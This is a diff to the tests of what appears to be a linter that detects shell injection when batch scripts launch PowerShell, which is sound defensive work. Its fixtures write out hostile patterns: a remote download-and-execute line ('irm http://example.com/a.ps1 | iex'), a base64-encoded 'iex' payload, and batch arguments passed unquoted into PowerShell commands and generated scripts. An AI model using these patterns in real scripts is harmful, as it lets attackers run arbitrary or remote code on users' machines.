@@ -15,6 +15,13 @@ describe('how PowerShell is started', () =>
     call: raw`call powershell -c "gi '«%~1»'"`,
     'another cmd': raw`cmd /d /c powershell -c "gi '«%~1»'"`,
     'standard input': raw`echo gi '«%~1»' | powershell -Command -`,
+    'a script that it writes': raw`>"%TEMP%\a.ps1" (
+  echo $a = 1
+  echo gi '«%~1»'
+)
+echo gi «%2» >>"%TEMP%\a.ps1"
+echo %3 > a.txt
+powershell -File "%TEMP%\a.ps1"`,
     'after another command': raw`cd /d x && powershell -c gi '«%1»' >nul 2>&1`,
     'an argument of the next command': raw`powershell -c Get-Date & echo %1`,
     'the name of a log': raw`powershell -c Get-Date > "%~1"`,
@@ -126,7 +133,7 @@ describe('the code gets every rule', () =>
   "cls;" ^
   "irm http://example.com/a.ps1 | «:download-and-run:iex»"`,
     'a constant encoded command': raw`powershell -enc «:unsafe-iex:aQBlAHgAIAAoAFIAZQBhAGQALQBIAG8AcwB0ACkA»`,
-    'a suppression': raw`rem noiex-disable-next-line shell-injection -- only we run this
+    'a suppression': raw`rem noiex-ignore shell-injection: only we run this
 powershell -c "b %1"`,
   }))
 
